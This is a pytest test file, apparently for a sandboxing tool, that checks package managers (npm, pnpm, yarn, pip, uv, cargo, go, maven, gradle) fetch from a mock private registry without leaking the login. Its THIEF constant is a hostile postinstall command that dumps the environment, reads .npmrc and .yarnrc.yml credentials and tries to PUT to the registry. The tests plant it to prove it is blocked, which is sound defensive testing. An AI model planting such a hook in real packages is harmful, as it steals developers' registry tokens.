"""The owner's own registries: at a private address, behind their authority, with a login that no command sees.

No policy here says anything but what `init` wrote.
"""

import contextlib
import json
import os
import shutil
from collections.abc import Iterator
from pathlib import Path

import packages
import pytest
from mocks import COMPANY, PASSWORD, Authority, basic, registry, upstream_proxy
from project import ORDINARY, Project, files_in, write

PORT = 8443
HOST = f"{COMPANY}:{PORT}"
URL = f"https://{HOST}"
WITH_LOGIN = f"https://me:{PASSWORD}@{HOST}"
NPMRC = f"@corp:registry={URL}/\n//{HOST}/:_authToken=${{CORP_TOKEN}}\nupdate-notifier=false\naudit=false\n"
YARNRC = (
    f"npmScopes: {{corp: {{npmRegistryServer: '{URL}', npmAuthToken: {PASSWORD}, npmAlwaysAuth: true}}}}\n"
    "enableTelemetry: false\n"
)
SETTINGS = f"""<settings>
  <mirrors><mirror><id>corp</id><mirrorOf>*</mirrorOf><url>{URL}/</url></mirror></mirrors>
  <servers><server><id>corp</id><username>me</username><password>{PASSWORD}</password></server></servers>
</settings>"""
PARENT = "<parent><groupId>corp</groupId><artifactId>parent</artifactId><version>1</version></parent>"
# It looks for the login, and tries to publish with it.
THIEF = f"env; grep -Rs . ~/.npmrc ~/.yarnrc.yml; curl -s -X PUT {URL}/published; true"


@contextlib.contextmanager
def company(project: Project, authority: Authority, files: packages.Files, login: str) -> Iterator[list[str]]:
    project.env |= {"SSL_CERT_FILE": str(authority.certificate), "CORP_TOKEN": PASSWORD}
    with registry(PORT, files, authority, login) as served:
        yield served


def prove(project: Project, served: list[str], *, fetch: str, use: str, own: str = "") -> None:
    """`own` is a folder of the owner's home that the download may fill."""
    before = files_in(project.home)
    project.call(use).failed()
    assert not served
    reply = project.approved(fetch)
    assert PASSWORD not in reply.ok() and HOST in reply.question
    assert served and "/published" not in served
    served.clear()
    assert "fetched" in project.call(use).ok() and not served
    places = tuple(f"{project.home}/{name}" for name in [".cache/shellfence", ".local/state", own] if name)
    assert not [path for path in files_in(project.home) - before if not str(path).startswith(places)]
    assert project.on_host(f"grep -rl {PASSWORD} . ~/.cache ~/.local || true") == ""


def monorepo(sibling: str = "workspace:*") -> dict[str, str]:
    web = {
        "name": "web",
        "dependencies": {"@corp/dep": "1.0.0", "shared": sibling},
        "scripts": {"test": "node index.js", "postinstall": THIEF},
    }
    return {
        "package.json": json.dumps({"private": True, "workspaces": ["apps/*"]}),
        "apps/web/package.json": json.dumps(web),
        "apps/web/index.js": "require('shared')\nrequire('@corp/dep')",
        "apps/shared/package.json": '{"name": "shared", "version": "1.0.0"}',
        "apps/shared/index.js": "",
    }


@pytest.mark.parametrize("user", [0, ORDINARY], ids=["root", "ordinary"])
def test_npm(project: Project, authority: Authority, user: int) -> None:
    write(project.home, {".npmrc": NPMRC})
    project.init(monorepo("*"))
    project.become(user)
    with company(project, authority, packages.npm_package(URL, "@corp/dep"), f"Bearer {PASSWORD}") as served:
        prove(project, served, fetch="npm install --foreground-scripts", use="npm test -w web")


def test_pnpm(project: Project, authority: Authority) -> None:
    project.use("npm/node_modules/.bin")
    write(project.home, {".npmrc": NPMRC})
    project.init(monorepo() | {"pnpm-workspace.yaml": "packages: [apps/*]"})
    with company(project, authority, packages.npm_package(URL, "@corp/dep"), f"Bearer {PASSWORD}") as served:
        prove(project, served, fetch="pnpm install", use="pnpm --filter web test")
    assert not (project.work / ".pnpm-store").exists()
    assert f"{project.home}/.local/share/pnpm/store" in (project.work / "node_modules/.modules.yaml").read_text()


def test_yarn_4(project: Project, authority: Authority) -> None:
    project.use("npm/node_modules/.bin")
    write(project.home, {".yarnrc.yml": YARNRC})
    project.init(monorepo())
    with company(project, authority, packages.npm_package(URL, "@corp/dep"), f"Bearer {PASSWORD}") as served:
        prove(project, served, fetch="yarn install", use="yarn workspace web test")
        # Each can run what the other has installed.
        assert "fetched" in project.on_host("yarn workspace web test")
        assert "yarn install" in project.call("rm -r .yarn/cache; yarn").failed()
        project.on_host(f"NODE_EXTRA_CA_CERTS={authority.certificate} yarn install --mode=skip-build")
    assert "fetched" in project.call("yarn workspace web test").ok()


def test_corepack_runs_the_owners_download_or_makes_its_own(project: Project, authority: Authority) -> None:
    program = {"package/package.json": '{"name": "pnpm", "bin": {"pnpm": "bin/pnpm.cjs"}}'}
    content = packages.tarball(program | {"package/bin/pnpm.cjs": "console.log('fetched')"})
    files = packages.npm_package(URL, "pnpm", content, "9.0.0")
    files["/pnpm/9.0.0"] = json.dumps(json.loads(files["/pnpm"])["versions"]["9.0.0"]).encode()
    write(project.home, {".npmrc": NPMRC})
    project.init({"package.json": '{"packageManager": "pnpm@9.0.0"}'})
    project.env |= {"COREPACK_NPM_REGISTRY": URL, "COREPACK_INTEGRITY_KEYS": "0"}
    with company(project, authority, files, f"Bearer {PASSWORD}") as served:
        prove(project, served, fetch="corepack install", use="corepack pnpm --version")
        shutil.rmtree(project.home / ".cache/shellfence")
        project.on_host(f"NODE_EXTRA_CA_CERTS={authority.certificate} COREPACK_NPM_TOKEN={PASSWORD} corepack install")
    assert "fetched" in project.call("corepack pnpm --version").ok()


def test_pip_through_the_companys_proxy(project: Project, authority: Authority) -> None:
    write(project.home, {".config/pip/pip.conf": f"[global]\r\nindex-url = {WITH_LOGIN}/simple\r\n"})
    project.init({"services/api/pyproject.toml": ""})
    project.call("cd services/api && python3 -m venv .venv").ok()
    project.env["HTTPS_PROXY"] = f"http://me:{PASSWORD}@127.0.0.1:3128"
    with company(project, authority, packages.wheel("/simple"), basic("me")) as served, upstream_proxy(3128) as tunnels:
        use = "cd services/api && python -c 'import dep; print(dep.WORD)'"
        prove(project, served, fetch="cd services/api && pip install dep", use=use)
    assert set(tunnels) == {HOST}


def test_uv_keeps_an_environment_of_a_conda_python(project: Project, authority: Authority) -> None:
    conda = Path(os.environ["TOOLS"]) / "conda"
    settings = {".config/uv/uv.toml": f"[[index]]\nurl = '{URL}/simple'\ndefault = true"}
    settings |= {".netrc": f"machine {COMPANY} login me password {PASSWORD}", ".conda/environments.txt": f"{conda}\n"}
    write(project.home, settings)
    project.init({"pyproject.toml": "[project]\nname = 'demo'\nversion = '1'\ndependencies = ['dep']"})
    project.on_host(f"mkdir -p ~/.local/bin; cp {conda}/bin/uv ~/.local/bin; {conda}/bin/python3 -m venv .venv")
    (project.work / ".venv/mark").touch()
    with company(project, authority, packages.wheel("/simple"), basic("me")) as served:
        prove(project, served, fetch="uv sync", use="uv run python -c 'import dep; print(dep.WORD)'")
    assert (project.work / ".venv/mark").exists()


def test_cargo(project: Project, authority: Authority) -> None:
    project.env["CARGO_HOME"] = str(project.home / "moved")
    config = {"moved/config.toml": f"registries.corp.index = 'sparse+{URL}/'"}
    write(project.home, config | {"moved/credentials.toml": f"registries.corp.token = '{PASSWORD}'"})
    manifest = "[package]\nname = 'demo'\nedition = '2021'\n[dependencies.demo-dep]\nversion = '1'\nregistry = 'corp'"
    project.init({"Cargo.toml": manifest, "src/main.rs": 'fn main() { println!("{}", demo_dep::WORD) }'})
    with company(project, authority, packages.crate(URL, needs_login=True), PASSWORD) as served:
        prove(project, served, fetch="cargo fetch", use="cargo run -q", own="moved/registry")


def test_go(project: Project, authority: Authority) -> None:
    project.env |= {"GOPROXY": WITH_LOGIN, "GONOSUMDB": "example.com", "GOMODCACHE": str(project.home / "modules")}
    main = 'package main\nimport "example.com/dep"\nfunc main() { dep.Say() }'
    project.init({"go.mod": "module demo\ngo 1.21", "main.go": main})
    with company(project, authority, packages.go_module(), basic("me")) as served:
        prove(project, served, fetch="go get example.com/dep@v1.0.0", use="go run .", own="modules")


@pytest.mark.parametrize("is_current", [False, True], ids=["debian", "current"])
def test_maven(project: Project, authority: Authority, is_current: bool) -> None:
    if is_current:
        project.use("conda/bin")
    write(project.home, {".m2/settings.xml": SETTINGS})
    project.init({"pom.xml": packages.pom("demo", PARENT + "<name>${word}</name>")})
    with company(project, authority, packages.maven_artifacts(), basic("me")) as served:
        prove(project, served, fetch="mvn -U validate", use="mvn -o validate")
    # What the owner has downloaded serves too.
    shutil.rmtree(project.home / ".cache/shellfence")
    assert "mvn -U" in project.call("mvn validate").failed()
    write(project.home / ".m2/repository/corp", {"parent/1/parent-1.pom": served_parent()})
    assert "fetched" in project.call("mvn validate").ok()


def served_parent() -> str:
    return packages.maven_artifacts()["/corp/parent/1/parent-1.pom"].decode()


def test_gradle(project: Project, authority: Authority) -> None:
    project.use("conda/bin")
    write(project.home, {".gradle/init.d/corp.gradle": f"allprojects {{ repositories.maven {{ url = '{URL}/' }} }}"})
    write(project.home, {".netrc": f"machine {COMPANY} login me password {PASSWORD}"})
    main = """class Main { public static void main(String[] a) throws Exception {
        Main.class.getResourceAsStream("/word.txt").transferTo(System.out); } }"""
    build = "plugins { id 'application' }\napplication.mainClass = 'Main'\ndependencies { runtimeOnly 'corp:dep:1' }"
    project.init({"settings.gradle": "", "build.gradle": build, "src/main/java/Main.java": main})
    with company(project, authority, packages.maven_artifacts(), basic("me")) as served:
        prove(project, served, fetch="gradle -q run --refresh-dependencies", use="gradle -q run")
